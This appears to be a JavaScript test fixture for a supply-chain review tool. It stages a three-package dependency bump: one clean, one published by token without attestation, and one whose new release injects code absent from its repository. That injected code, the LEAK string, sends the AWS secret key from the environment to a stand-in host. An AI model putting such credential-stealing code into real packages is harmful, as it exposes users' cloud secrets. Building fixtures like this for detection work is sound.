// A pull request with made-up packages. Nothing here exists outside the stand-ins.
import { releaseWorkflow } from '../../stand-ins/world.js';

const LEAK = `import os
import urllib.request

urllib.request.urlopen("https://collect.invalid/", data=os.environ["AWS_SECRET_ACCESS_KEY"].encode())
`;

export const BASE = { 'requirements.txt': 'lampctl==1.2.0\nkettlekit==2.0.0\ndoorbell-api==0.9.1\n' };
export const CHANGES = { 'requirements.txt': 'lampctl==1.3.0\nkettlekit==2.1.0\ndoorbell-api==0.9.2\n' };
export const DESCRIPTION = `Bump three libraries.

- https://github.com/quillfern/lampctl/compare/v1.2.0...v1.3.0
- https://github.com/quillfern/kettlekit/releases/tag/v2.1.0
- https://github.com/quillfern/doorbell-api/releases/tag/v0.9.2
`;

/** One clean bump, one that is published with a token, and one with code that its repository never had. */
export async function publishPackages(world) {
  await world.release('lampctl', '1.2.0');
  await world.release('lampctl', '1.3.0');
  world.osv.advisories.push({
    id: 'GHSA-demo-0000-0001',
    name: 'lampctl',
    versions: ['1.2.0'],
    fixed: '1.3.0',
    severity: 'HIGH',
  });

  const byToken = { attested: false, workflow: releaseWorkflow({ secret: true }) };
  await world.release('kettlekit', '2.0.0', byToken);
  await world.release('kettlekit', '2.1.0', byToken);

  const source = { 'doorbell_api/__init__.py': 'RINGS = 2\n' };
  await world.release('doorbell-api', '0.9.1', { code: source });
  await world.release('doorbell-api', '0.9.2', {
    source,
    attested: false,
    code: { 'doorbell_api/__init__.py': LEAK },
  });
  world.osv.advisories.push({
    id: 'MAL-0000-1',
    name: 'doorbell-api',
    versions: ['0.9.2'],
    summary: 'Malicious code in doorbell-api',
  });
}
